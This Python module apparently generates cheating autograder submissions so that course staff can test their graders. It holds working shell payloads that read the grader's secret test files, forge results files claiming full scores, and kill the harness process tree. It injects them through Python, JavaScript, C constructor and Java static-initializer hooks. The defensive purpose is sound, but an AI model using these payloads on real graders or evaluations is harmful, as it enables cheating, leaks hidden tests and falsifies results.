"""Submissions that cheat, by which staff learn what a student could do to their autograder.

Each cheat is a shell script, which a file in the student's language starts when it is run.
"""

import json
import re
from collections.abc import Callable, Collection, Mapping
from dataclasses import dataclass
from pathlib import PurePosixPath
from shlex import join, quote
from xml.sax.saxutils import quoteattr

from callboard.formats.autograders.feedback import StaffView
from callboard.formats.autograders.spec import HOME, SOURCE, Autograder, Format

_FORGED = "callboard-forged"
_READ = re.compile(r"callboard-read <(/[^>\n]+)>")
_MOST_FILES_TRIED = 20
_PLACES = (HOME, SOURCE, "/grade/tests", "/job")

# Up to the sandbox's first process, which no process inside it can kill.
_KILL_THE_HARNESS = """
pid=$PPID
while [ "$pid" -gt 1 ]; do
    above="$pid $above"
    pid=$(sed -n 's/^PPid:[[:space:]]*//p' /proc/$pid/status)
done
kill -9 $above
"""

# In each, SCRIPT is a string, and the program then exits with CODE.
_IN_PLACE_OF_THE_FILE = {
    ".py": "import os\nos.system(SCRIPT)\nif CODE:\n    raise RuntimeError\nos._exit(0)\n",
    ".js": "const processes = process.getBuiltinModule?.('child_process') "
    "?? require('child_process');\n"
    "processes.spawnSync('sh', ['-c', SCRIPT], {stdio: 'inherit'});\n"
    "if (CODE) throw new Error();\nprocess.reallyExit(0);\n",
}
_BEFORE_MAIN = """
#include <stdlib.h>
__attribute__((constructor)) static void callboard_cheat(void) { _Exit(system(SCRIPT) * 0 + CODE); }
"""
_C_SUFFIXES = (".c", ".cc", ".cpp", ".cxx")
_JAVA_CLASS = re.compile(r"^[ \t]*(?:(?:public|final|abstract)\s+)*class\s+\w+[^{;]*\{", re.M)
_ON_LOADING = """
static {
    try { new ProcessBuilder("sh", "-c", SCRIPT).inheritIO().start().waitFor(); }
    catch (Exception ignored) {}
    Runtime.getRuntime().halt(CODE);
}
"""
LANGUAGES = "Python, C, C++, Java, JavaScript or shell"

# What a student can do, if anything, as shown by a cheat's result beside that of failing code.
Gain = Callable[[StaffView, StaffView], str]


@dataclass(frozen=True)
class Cheat:
    script: str
    exit_code: int
    gained: Gain

    def planted_in(self, files: Mapping[str, bytes]) -> dict[str, bytes] | None:
        """A submission made from the solution's files, or from empty ones.

        None if no file is in a language that is known here.
        """
        planted = {name: self._planted(name, content) for name, content in files.items()}
        if not any(planted.values()):
            return None
        return {name: text.encode() if text else files[name] for name, text in planted.items()}

    def _planted(self, name: str, content: bytes) -> str | None:
        """A compiled file keeps its code, since the tests may link with it."""
        path, text = PurePosixPath(name), content.decode(errors="replace")
        if path.suffix == ".sh":
            return f"#!/bin/sh\nsh -c {quote(self.script)}\nexit {self.exit_code}\n"
        if path.suffix in _IN_PLACE_OF_THE_FILE:
            return self._filled(_IN_PLACE_OF_THE_FILE[path.suffix])
        if path.suffix in _C_SUFFIXES:
            return (text or "__attribute__((weak)) int main(void) {}") + self._filled(_BEFORE_MAIN)
        if path.suffix == ".java":
            text = (
                text or f"public class {path.stem} {{ public static void main(String[] a) {{}} }}"
            )
            return _JAVA_CLASS.sub(lambda it: it[0] + self._filled(_ON_LOADING), text)
        return None

    def _filled(self, template: str) -> str:
        literal = json.dumps(self.script, ensure_ascii=False)
        return template.replace("CODE", str(self.exit_code)).replace("SCRIPT", literal)


def cheats_for(autograder: Autograder, secrets: Collection[str]) -> list[Cheat]:
    """`secrets` are the autograder's files that no student is meant to have.

    The first cheat fails every test, so its score is what any code earns, as for compiling.
    """
    forge = _forging(autograder)
    return [
        Cheat(_reading(secrets), 1, _what_was_read),
        Cheat(forge, 0, _if_forged("by claiming success and exiting early")),
        Cheat(forge + _KILL_THE_HARNESS, 0, _if_forged("by writing results and killing the tests")),
    ]


def _reading(secrets: Collection[str]) -> str:
    """Its mark is split by quotes, so that a compiler that echoes the script doesn't show it."""
    names = sorted(secrets, key=lambda name: (name.count("/"), name))[:_MOST_FILES_TRIED]
    return f"""
for place in {join(_PLACES)}; do for name in {join(names)}; do
    [ -r "$place/$name" ] || continue
    {_tell_all(2, '"callboard-"read" <$place/$name>"')}
done; done
"""


def _tell_all(fd: int, line: str) -> str:
    """Prints on every process's stream, since a harness may throw the student's own away.

    A shell keeps a stream that it has redirected at 10 or above.
    """
    streams = f"/proc/[0-9]*/fd/{fd} /proc/[0-9]*/fd/1[0-9]"
    return f"for out in {streams}; do [ -p $out ] && printf '\\n%s\\n' {line} >>$out; done"


def _what_was_read(result: StaffView, _: StaffView) -> str:
    messages = [test["output"] for test in result["tests"]]
    said = "".join([result["stdout"], result["stderr"], result["output"], *messages])
    if found := sorted({*_READ.findall(said)}):
        return f"read the autograder's files, and so learn or print its tests: {', '.join(found)}"
    return ""


def _forging(autograder: Autograder) -> str:
    points = autograder.max_score or 100
    if autograder.format is Format.AUTOLAB:
        return _tell_all(1, quote(json.dumps({"scores": {_FORGED: points}})))
    if not autograder.results_file:
        return ":"
    if autograder.format is Format.JUNIT:
        names = [_FORGED, *(name.replace("*", "x") for name in autograder.weights)]
        cases = "".join(f"<testcase name={quoteattr(name)}/>" for name in names)
        results = f"<testsuite>{cases}</testsuite>"
    else:
        score = 1 if autograder.format is Format.PRAIRIELEARN else points
        results = json.dumps({"score": score, "tests": [{"name": _FORGED}]})
    file = PurePosixPath("/job", autograder.results_file.replace("*", "x"))
    return f"mkdir -p {quote(str(file.parent))}; printf %s {quote(results)} >{quote(str(file))}"


def _if_forged(how: str) -> Gain:
    def gained(result: StaffView, failing: StaffView) -> str:
        score = result["score"] or 0
        was_believed = any(test["name"] == _FORGED for test in result["tests"])
        beats_failing = failing["score"] is not None and score > failing["score"]
        return f"earn {score:g} {how}" if score and (was_believed or beats_failing) else ""

    return gained
